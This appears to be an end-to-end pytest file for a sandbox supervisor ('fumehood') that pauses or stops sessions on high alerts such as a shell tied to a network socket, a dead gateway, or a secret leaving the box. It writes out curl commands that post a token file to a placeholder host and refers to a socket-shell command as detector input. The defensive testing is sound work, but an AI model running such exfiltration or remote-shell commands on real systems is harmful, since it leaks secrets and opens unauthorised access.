"""What a high alert does to a session, with and without somebody attached."""

import os
import signal

import pytest

from tests.e2e.test_guard import SOCKET_SHELL
from tests.e2e.test_report import TOKEN, reports, rows
from tests.harness import PREFIX, gateway_of, is_alive, until

KEYS = "p continue", "X stop"
WRONG_NAME = "curl -s -H 'Host: b.example.test' http://a.example.test"


def workbench(box, script, *options, size=(80, 24)):
    box.write({"script": f"echo READY; read x; {script}; echo OV''ER; read x"})
    terminal = box.terminal(f"fumehood run {' '.join(options)} bash -c \"$(cat script)\"", size)
    terminal.see("READY")
    return terminal


def state(box):
    return box.json("list")[0]["state"]


def kill_the_gateway(box):
    os.kill(gateway_of(box.supervisor()), signal.SIGKILL)


def test_an_alert_pauses_a_session_that_the_user_has_left_for_the_dashboard(box):
    terminal = workbench(box, "true")
    terminal.press(PREFIX, "h")
    terminal.see("[Sessions]", "waiting for input")
    kill_the_gateway(box)
    terminal.see("paused by an alert")
    terminal.press("P")
    terminal.see("An alert has paused session")
    terminal.press("y")
    terminal.see(absent=["paused"])


@pytest.mark.parametrize("size", [(80, 24), (160, 45)])
def test_a_detectors_alert_pauses_and_the_keys_go_on_and_relax(box, sites, size):
    terminal = workbench(box, f"{SOCKET_SHELL}; uname", *sites.profile(), size=size)
    terminal.press("Enter")
    terminal.see("PAUSED  by a high alert: a shell was wired to a network connection", *KEYS)
    assert state(box) == "paused" and not box.events("prompt")
    terminal.settle()
    terminal.press(PREFIX, "p")
    terminal.see("WAITING", "uname", "T relax", absent=["PAUSED"])
    terminal.settle()
    terminal.press(PREFIX, "T")
    terminal.see("OVER", "relax  the user undid the tightening", absent=["WAITING"])
    (relax,) = box.events("relax")
    for page in reports(box):
        ((_, text, *_),) = rows(page, "Severity")
        assert f"paused; the policy was tightened, and the user relaxed it at event {relax['seq']}" in text


def test_the_gateways_alert_pauses_and_a_second_one_joins_it(box, sites):
    terminal = workbench(box, f"{WRONG_NAME}; read x", *sites.profile())
    terminal.press("Enter")
    terminal.see("PAUSED  by a high alert", "to a.example.test")
    kill_the_gateway(box)
    terminal.see("PAUSED  by 2 alerts", "to a.example.test", *KEYS)
    terminal.press(PREFIX, "X")
    terminal.see("an alert stopped it", "[status 137]")
    assert len(box.events("pause")) == 1 and not box.events("unpause")


@pytest.mark.parametrize("leave", ["detach", "close"])
def test_the_supervisors_alert_pauses_and_that_outlasts_the_terminal(box, leave):
    terminal = workbench(box, "uname")
    kill_the_gateway(box)
    terminal.see("PAUSED  by a high alert: the gateway died")
    client = terminal.client()
    if leave == "detach":
        terminal.press(PREFIX, "d")
        terminal.see("stays paused")
    terminal.close()
    until(lambda: not is_alive(client))
    assert state(box) == "paused"
    terminal = box.terminal("fumehood attach", (80, 24))
    terminal.see("PAUSED  by a high alert: the gateway died", *KEYS)
    terminal.settle()
    terminal.press(PREFIX, "p", "Enter")
    terminal.see("Linux", "OVER", absent=["PAUSED"])
    terminal.press(PREFIX, "p")
    terminal.see("PAUSED  by you", *KEYS)


@pytest.mark.parametrize("ask, response", [("wait", None), ("allow", "pause")])
def test_a_secret_that_leaves_pauses_unless_the_user_has_just_allowed_it(box, sites, ask, response):
    box.commit({"token": TOKEN})
    terminal = workbench(box, "curl -s -d @token http://a.example.test", "--ask", ask, *sites.profile())
    terminal.press("Enter")
    if ask == "wait":
        terminal.answer("a secret", "y")
    (alert,) = until(lambda: box.events("alert", kind="leak", severity="high"))
    assert alert.get("response") == response and "tightened" not in alert


def test_a_secret_that_is_masked_unasked_does_not_pause(box, sites):
    box.commit({"token": TOKEN})
    script = "curl -s -d @token https://a.example.test/v1/messages"
    terminal = workbench(box, script, "--ask", "deny", *sites.profile(inspect=["*"]))
    terminal.press("Enter")
    terminal.see("OVER", absent=["PAUSED"])
    (alert,) = box.events("alert", kind="leak", severity="medium")
    assert "did not leave" in box("report", "--fail-on", "high").stdout
    assert "masked" in alert["message"] and "response" not in alert and TOKEN.encode() not in sites.secure.bytes


def test_a_detached_session_is_not_paused(box):
    terminal = workbench(box, "true")
    terminal.press(PREFIX, "d")
    terminal.see("goes on", "[status 0]")
    kill_the_gateway(box)
    (alert,) = until(lambda: box.events("alert", severity="high"))
    assert "response" not in alert and state(box) == "running"


def test_a_headless_run_is_not_paused_and_its_prompt_says_how_to_relax(box, sites):
    client = box.start(f"{SOCKET_SHELL}; uname", *sites.profile())
    assert box.prompts()[0]["after_alert"]
    assert "fumehood alerts --relax" in next(line for line in client.stderr if "because of an alert" in line)
    box("alerts", "--relax")
    assert client.wait() == 0 and not box.events("pause")
    report = box("report").stdout
    assert "none by the user; 1 settled by a change of policy" in report and "allowed by the policy" in report


@pytest.mark.parametrize(
    "setting, response", [("high: log", None), ("medium: log", "pause"), ("high: stop", "stop"), ("low: stop", "stop")]
)
def test_the_profile_decides_for_the_supervisors_alerts_too(box, setting, response):
    workbench(box, "true", *box.profile(f"alerts: {{{setting}}}"))
    kill_the_gateway(box)
    assert until(lambda: box.events("alert", severity="high"))[0].get("response") == response


def test_a_host_with_a_denied_request_is_not_shown_with_no_denials(box, sites):
    client = box.start("curl -s -d x http://a.example.test", *sites.profile(ask=["POST a.example.test"]))
    box("answer", box.prompts()[0]["id"], "deny")
    client.wait()
    for page in reports(box):
        ((host, allowed, denied, *_),) = rows(page, "Host", "Denied")
        assert "a request was denied by user" in host and (allowed, denied) == ("1", "1")


def test_stopping_a_paused_jail_runs_nothing_more(box):
    client = box.start("trap : TERM; sleep 100; rm a.txt")
    until(lambda: any(event["argv"][0] == "sleep" for event in box.events("exec")))
    box("pause")
    box("stop")
    assert client.wait() == 137 and box.changes() == {} and not box.events("unpause")
